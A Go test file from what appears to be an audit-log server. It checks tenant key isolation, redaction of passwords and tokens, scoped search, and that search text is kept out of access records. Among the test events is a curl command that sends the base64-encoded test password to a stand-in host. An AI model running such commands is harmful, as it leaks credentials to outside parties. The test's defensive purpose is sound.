package server_test

import (
	"bytes"
	"fmt"
	"strings"
	"testing"

	"github.com/backtrail/backtrail/internal/secrets"
	"github.com/backtrail/backtrail/internal/testrig/served"
	"github.com/backtrail/backtrail/query/api"
	"github.com/backtrail/backtrail/schema"
)

func testSecrets(t *testing.T, b *served.Backtrail) {
	key, err := b.With(t, "secrets", api.ScopePublish).SecretsKey(t.Context())
	check(t, err)
	otherKey, err := b.Owner(t, "secrets-other").SecretsKey(t.Context())
	if check(t, err); bytes.Equal(key, otherKey) {
		t.Error("two tenants share a key")
	}
	if _, err := b.With(t, "secrets", api.ScopeRead, api.ScopePayloads).SecretsKey(t.Context()); err == nil {
		t.Error("a reader was given the key")
	}

	token, password := "ghp_"+strings.Repeat("a1B2c3", 6), "Tr0ub4dor!3x"
	event := func(id, content string) string {
		return fmt.Sprintf(`{"event":"provenance","id":%q,"kind":"source","content":%q}`+"\n", id, content)
	}
	redactor := secrets.NewRedactor(key)
	b.Put(t, "secrets", schema.Control, event("read", redactor.Text("DB_PASSWORD="+password+"\nGH="+token))+
		event("sent", redactor.Text("curl https://host.example/?c=VHIwdWI0ZG9yITN4"))+event("kept", "it is "+password)+
		event("foreign", secrets.NewRedactor(otherKey).Text("DB_PASSWORD="+password)))
	owner := b.Owner(t, "secrets")
	for text, want := range map[string]string{password: "read sent kept", "push with " + token + " now": "read", password + "y": ""} {
		if got := strings.Join(ids(search(t, owner, api.EventFilter{Text: text})), " "); got != want {
			t.Errorf("%q finds %q, want %q", text, got, want)
		}
	}
	if got := search(t, b.With(t, "secrets", api.ScopeRead), api.EventFilter{Text: password}); len(got) > 0 {
		t.Errorf("without the scope payloads, the search finds %q", ids(got))
	}
	b.Put(t, "secrets", schema.Control, event("last", "so that the access records are stored"))
	records := search(t, owner, api.EventFilter{Events: []string{"backtrail.access"}})
	for _, record := range records {
		if text := string(record.Event.Event); strings.Contains(text, password) || strings.Contains(text, token) {
			t.Errorf("a search is recorded with its text: %s", text)
		}
	}
	if len(records) == 0 {
		t.Error("no search was recorded")
	}
}
